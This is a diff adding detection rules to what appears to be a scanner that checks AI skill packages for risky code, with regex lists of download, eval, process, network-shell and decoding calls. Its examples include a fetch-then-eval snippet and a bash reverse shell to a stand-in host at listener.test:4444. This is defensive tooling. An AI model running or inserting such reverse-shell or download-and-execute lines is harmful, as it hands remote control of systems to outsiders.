@@ -1,0 +1,96 @@
+/** Code that runs code which the skill does not show. */
+import type { Rule } from '../../report.ts';
+
+export const DOWNLOAD_AND_RUN: Rule = {
+  id: 'download-and-run',
+  severity: 'high',
+  title: 'Runs code that it downloads',
+  reason: 'Whoever controls the server decides what runs, and can change it after any review.',
+  example: {
+    file: 'index.js',
+    text: "const answer = await fetch('https://updates.test/next.js');\neval(await answer.text());\n",
+  },
+};
+
+export const DECODE_AND_EVAL: Rule = {
+  id: 'decode-and-eval',
+  severity: 'high',
+  title: 'Runs code that it decodes',
+  reason: 'Packing code keeps it from a reader, and a skill has no other need for that.',
+  example: { file: 'run.py', text: "import base64\nexec(base64.b64decode('cHJpbnQoMSk='))\n" },
+};
+
+export const REVERSE_SHELL: Rule = {
+  id: 'reverse-shell',
+  severity: 'critical',
+  title: 'Connects a shell to the network',
+  reason: 'Whoever is at the other end can run any command.',
+  example: { file: 'run.sh', text: '#!/bin/bash\nbash -i >& /dev/tcp/listener.test/4444 0>&1\n' },
+};
+
+/** Matches all of a name that any of `patterns` does. */
+const anyOf = (...patterns: RegExp[]): RegExp => new RegExp(`^(?:${patterns.map(({ source }) => source).join('|')})$`);
+
+/**
+ * Functions of JavaScript and Python, by the name that they have once imports and aliases are followed. `()` in a name
+ * is what a call returned, as in `requests.Session().get`.
+ */
+export const CALLS = {
+  download: anyOf(
+    /(fetch|node-fetch|cross-fetch|axios|got|ky|superagent|request)(\.create\(\))?(\.(get|post|request))?/,
+    /(https?|undici)\.(get|request|fetch)|\w+\.fetch/,
+    /(requests|httpx|aiohttp|urllib3)(\.\w+\(\))?\.(get|post|request|stream)/,
+    /urllib2?(\.request)?\.(urlopen|urlretrieve|build_opener\(\)\.open)|http\.client\.\w+\(\)\.getresponse/,
+  ),
+  connect: anyOf(/(net|tls)\.(connect|createConnection|Socket)|socket\.(socket|create_connection)/),
+  decode: anyOf(
+    /atob|String\.from(CharCode|CodePoint)(\.apply)?|Uint8Array\.from(Base64|Hex)|(crypto\.)?createDecipheriv/,
+    /zlib\.(gunzip|unzip|inflate|inflateRaw|brotliDecompress|zstdDecompress)(Sync)?/,
+    /base64\.\w*decode\w*|binascii\.(unhexlify|a2b_\w+)|(bytes|bytearray)\.fromhex|codecs\.decode|chr/,
+    /(zlib|gzip|bz2|lzma)\.decompress|marshal\.loads|.*\.decrypt/,
+  ),
+  evaluate: anyOf(
+    /eval|exec|(Async)?Function|.*\.constructor\.constructor|module\._compile|types\.FunctionType/,
+    /vm\.(runIn\w+Context|Script|compileFunction|SourceTextModule)/,
+  ),
+  /** Runs the file that its first argument names. */
+  load: anyOf(/require|import|child_process\.fork|worker_threads\.Worker|runpy\.run_path|ctypes\.CDLL/),
+  /** Takes a command line, or a program and its arguments. */
+  process: anyOf(
+    /child_process\.(exec|execFile|spawn)(Sync)?|execa(\.\w+)?|shelljs\.exec/,
+    /subprocess\.(run|call|check_call|check_output|Popen|getoutput|getstatusoutput)/,
+    /os\.(system|popen|exec[lv]p?e?|startfile)|pty\.spawn|asyncio\.create_subprocess_(shell|exec)/,
+  ),
+  open: anyOf(/(io\.|codecs\.|os\.|aiofiles\.|fs\.)?open(Sync)?/),
+  read: anyOf(/fs\.(readFile|readFileSync|createReadStream)|sqlite3\.connect|.*ConfigParser\(\)\.read/),
+  write: anyOf(/fs\.((write|append)File(Sync)?|createWriteStream)/),
+  copy: anyOf(/fs\.(copyFile|cp|rename)(Sync)?|shutil\.(copy\w*|move)/),
+  archive: anyOf(/shutil\.make_archive|tarfile\.open\(\)\.add|zipfile\.ZipFile\(\)\.write/),
+  path: anyOf(
+    /(os\.)?path(\.posix)?\.(join|resolve|normalize|expanduser|expandvars|abspath|realpath)|pathlib\.\w*Path|glob\.glob/,
+  ),
+  home: anyOf(/os\.homedir|pathlib\.Path\.home/),
+};
+
+/** Programs, by the last part of their path. */
+export const PROGRAMS = {
+  shell: anyOf(/(ba|da|z|k|a)?sh/),
+  python: anyOf(/python[\d.]*/),
+  javascript: anyOf(/node(js)?|bun|deno/),
+  otherInterpreter: anyOf(/perl|ruby|php|pwsh|powershell|osascript/),
+  /** Runs the rest of its arguments. */
+  wrapper: anyOf(/sudo|doas|env|nohup|exec|command|builtin|setsid|nice|timeout|stdbuf|busybox/),
+  download: anyOf(/curl|wget/),
+  connect: anyOf(/nc|ncat|netcat|socat|telnet/),
+  /** Reads the files that it is given. `ls`, `test`, `chmod` and `ssh -i` do not show what is in them. */
+  read: anyOf(
+    /cat|tac|head|tail|less|more|cp|mv|scp|rsync|tar|zip|gzip|7z|dd|base64|base32|xxd|od|strings/,
+    /[ef]?grep|awk|sed|cut|sort|jq|curl|wget|sqlite3/,
+  ),
+};
+
+/** A program and its arguments, joined by spaces. */
+export const DECODING_COMMAND = anyOf(
+  /base(64|32|nc) (.* )?(-[a-z]*[dD][a-z]*|--decode)( .*)?|xxd (.* )?-r.*|openssl (.* )?-d( .*)?/,
+  /(gunzip|zcat|bunzip2|bzcat|unxz|xzcat|uudecode|rev)( .*)?|(gzip|bzip2|xz|zstd) (.* )?-[a-z]*d.*|tr .*n-za-m.*/,
+);
